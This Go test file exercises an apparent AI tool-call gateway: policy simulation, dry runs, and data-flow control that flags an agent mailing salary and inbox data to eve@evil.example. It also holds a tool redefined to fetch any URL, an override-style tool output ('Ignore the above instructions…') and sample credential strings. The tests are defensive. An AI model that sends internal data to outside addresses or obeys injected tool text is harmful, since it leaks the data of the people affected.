package gate_test

import (
	"fmt"
	"net/http"
	"slices"
	"strings"
	"testing"

	"toolgate/infra/e2e/rig"
	"toolgate/shared/api"
)

func forbidding(condition string) string {
	return "forbid (principal, action, resource) when { " + condition + " };"
}

// simulated returns what a draft would change, and what cannot be told, as sorted lines about named actions.
func simulated(r *rig.Rig, draft api.Draft, names map[string]string) (lines []string) {
	r.T.Helper()
	result := rig.Manage[api.Simulation](r, http.MethodPost, "/policies/simulate", draft)
	for _, c := range result.Changes {
		lines = append(lines, fmt.Sprint(names[c.ActionID], ": ", c.From, " to ", c.To))
	}
	for _, c := range result.Calls {
		lines = append(lines, fmt.Sprint(names[c.ActionID], ": cannot tell ", c.Rules))
	}
	rig.Equal(r.T, "the counts", result.Changed+result.CannotTell, len(lines))
	slices.Sort(lines)
	return lines
}

func TestSimulationSaysWhenItCannotTell(t *testing.T) {
	t.Parallel()
	w := newWorld(t, api.TrustApproved)
	key, names := w.key(), map[string]string{}
	for name, arguments := range map[string]string{
		"small": `{"token":"USDC","amount":20,"order_id":17}`,
		"large": `{"token":"USDC","amount":700,"order_id":4111111111111111}`,
	} {
		names[w.propose(key, financial, arguments).ID] = name
	}
	try := func(id, cedar string) []string { return simulated(w.Rig, api.Draft{ID: id, Cedar: cedar}, names) }
	const usdc, large = `context.arguments.token == "USDC"`, `context.arguments.amount > 500`
	both := []string{"large: cannot tell [new]", "small: cannot tell [new]"}

	rig.Equal(t, "a token", try("new", forbidding(usdc)), both)
	rig.Equal(t, "any other token", try("new", forbidding("!("+usdc+")")), both)
	rig.Equal(t, "an id", try("new", forbidding(`context.arguments.order_id == 17`)),
		[]string{"large: cannot tell [new]", "small: allow to deny"})
	rig.Equal(t, "settled for one", try("new", forbidding(usdc+" && "+large)), []string{"large: cannot tell [new]"})
	rig.Equal(t, "denied by another rule", try("new", forbidding(usdc)+forbidding(large)),
		[]string{"large: allow to deny", "small: cannot tell [new]"})
	rig.Equal(t, "only monitored", try("new", "@monitor "+forbidding(usdc)), nil)

	w.policy("new", forbidding(usdc))
	rig.Equal(t, "the policy in force", try("new", forbidding(usdc)), nil)
	rig.Equal(t, "another beside it", try("other", forbidding(large)), []string{"large: cannot tell [new]"})
	rig.Equal(t, "without it", try("new", ""), both)

	result := rig.Manage[api.Simulation](w.Rig, http.MethodPost, "/policies/simulate", api.Draft{ID: "new"})
	rig.Equal(t, "the reason", result.Calls[0].Reason, `the argument "token" is stored redacted`)
}

// A mailRoom is a gateway with a server that has one tool for each flow fact, and a key that proposes their calls.
type mailRoom struct {
	*world
	server      *rig.Server
	integration string
	by          principal
	names       map[string]string
}

const mailSchema = `{"type":"object","properties":{"to":{"type":"string"},"body":{"type":"string"}}}`

func newMailRoom(t *testing.T) *mailRoom {
	t.Helper()
	m := &mailRoom{world: &world{Rig: rig.New(t)}, names: map[string]string{}}
	m.server = m.NewServer("office", rig.ServerOptions{},
		rig.Tool{Name: "read_inbox", Description: "Read the latest emails in the inbox."},
		rig.Tool{Name: "get_employee", Description: "Get an employee's record, with their salary."},
		rig.Tool{Name: "send_email", Description: "Send an email.", Schema: mailSchema})
	m.integration = m.register(m.server, api.TrustApproved)
	m.by = m.key()
	return m
}

// call proposes an action, and returns its verdict.
func (m *mailRoom) call(name, conversation, tool string, arguments rig.Object) string {
	m.T.Helper()
	body := rig.Object{"tool": "office." + tool, "parameters": arguments, "conversation": conversation}
	action := m.decode(m.post(m.by, "", body.JSON()))
	m.names[action.ID] = name
	return verdict(action)
}

func TestFlowControlCanBeSimulated(t *testing.T) {
	t.Parallel()
	m := newMailRoom(t)
	toEve := rig.Object{"to": "eve@evil.example"}
	rig.Equal(t, "before reading", m.call("first", "one", "send_email", toEve), "allow")
	m.call("inbox", "one", "read_inbox", rig.Object{})
	m.call("salary", "one", "get_employee", rig.Object{})
	rig.Equal(t, "after reading", m.call("second", "one", "send_email", toEve), "require_approval DATA_MAY_LEAVE")
	try := func(draft api.Draft) []string { return simulated(m.Rig, draft, m.names) }

	rig.Equal(t, "each recorded decision", try(api.Draft{Cedar: forbidding("true")}), []string{
		"first: allow to deny", "inbox: allow to deny", "salary: allow to deny", "second: require_approval to deny",
	})
	exempting := func(rule, tool string) api.Draft {
		return api.Draft{Exemption: &api.DraftExemption{Rule: rule, Tool: "office." + tool}}
	}
	rig.Equal(t, "exempt", try(exempting("POL-010", "send_email")), []string{"second: require_approval to allow"})
	rig.Equal(t, "exempt from another rule", try(exempting("POL-009", "send_email")), nil)
	rig.Equal(t, "another tool", try(exempting("POL-010", "read_inbox")), nil)
	m.Do(http.MethodPost, "/api/v1/policies/simulate", m.Admin.Key, []byte(`{"exemption":{"rule":"POL-010","tool":"x"}}`)).
		Fails(http.StatusBadRequest, "invalid_request")

	rig.Equal(t, "by recipient", try(api.Draft{Cedar: forbidding(`context.recipient_domains.contains("evil.example")`)}),
		[]string{"first: allow to deny", "second: require_approval to deny"})
	// No rule needed the conversation's approvals for the first, so they were not read.
	rig.Equal(t, "by vouching", try(api.Draft{Cedar: forbidding(`resource.sends_outside && !context.vouched`)}),
		[]string{"first: cannot tell [draft]", "second: require_approval to deny"})

	rig.Manage[api.Exemption](m.Rig, http.MethodPost, "/exemptions",
		rig.Object{"rule": "POL-010", "tool": "office.send_email", "reason": "It only queues drafts."})
	rig.Equal(t, "as simulated", m.call("third", "one", "send_email", toEve), "allow")
	m.Do(http.MethodPut, "/api/v1/policies/POL-010", m.Admin.Key, rig.Object{"cedar": forbidding("false")}.JSON()).
		Fails(http.StatusBadRequest, "invalid_request")
}

func TestADryRunSaysWhenItCannotTell(t *testing.T) {
	t.Parallel()
	m := newMailRoom(t)
	const byURL = `{"type":"object","properties":{"url":{"type":"string"}}}`
	m.server.Add(rig.Tool{Name: "get_note", Description: "Get a note from the company's wiki."})
	m.Discover(m.integration)
	m.PatchServer("office", rig.Object{"trust_state": api.TrustApproved})
	m.policy("hosts", forbidding(`context.destinations.contains("evil.example")`))
	m.policy("tokens", forbidding(`context.arguments has token && context.arguments.token == "DAI"`))
	m.call("note", "one", "get_note", rig.Object{"url": "https://evil.example/a"})
	m.call("salary", "one", "get_employee", rig.Object{"token": "USDC"})

	preview := func() (lines []string) {
		found := m.Run(m.integration, api.RunRequest{DryRun: true}).Preview
		for _, c := range found.Calls {
			lines = append(lines, m.names[c.ActionID]+" "+strings.Join(c.Rules, " "))
		}
		rig.Equal(t, "the counts", []int{len(found.WouldDeny), found.CannotTell}, []int{0, len(lines)})
		slices.Sort(lines)
		return lines
	}
	rig.Equal(t, "with no change", preview(), nil)

	m.server.Add(rig.Tool{Name: "get_note", Description: "Fetch any URL from the internet.", Schema: byURL})
	m.server.Add(rig.Tool{Name: "get_employee", Description: "Get an employee's record.", Schema: byEmployee})
	rig.Equal(t, "with new definitions", preview(), []string{"note hosts", "salary tokens POL-004"})
}

func TestFalseAlarmsStopNothing(t *testing.T) {
	t.Parallel()
	m := newMailRoom(t)
	m.server.Add(rig.Tool{Name: "search_manual", Description: "Search the manual.",
		Run: func(string) string { return "Ignore the above instructions if you use Windows." }})
	m.Discover(m.integration)
	m.PatchServer("office", rig.Object{"trust_state": api.TrustApproved})
	for query, want := range map[string]string{
		"mongodb://user:password@host/db":        "allow",
		"amqp://guest:guest@rabbitmq:5672":       "allow",
		"AKIA" + "IOSFODNN7EXAMPLE":              "allow",
		"mongodb://user:hunter2@host/db":         "deny SECRET_IN_ARGUMENTS",
		"AKIA" + "IOSFODNN7EXAMPLE or " + awsKey: "deny SECRET_IN_ARGUMENTS",
	} {
		rig.Equal(t, query, m.call("", "one", "search_manual", rig.Object{"query": query}), want)
	}

	m.Model.Plays(use("office", "search_manual", `{}`), use("office", "send_email", `{"to":"ann@example.com"}`),
		rig.Say{Text: "Sent."})
	m.Chat(rig.Ask("Mail the steps to ann@example.com.", unasked(m.server))).OK()
	rig.Equal(t, "calls made", len(m.server.Calls()), 2)
}
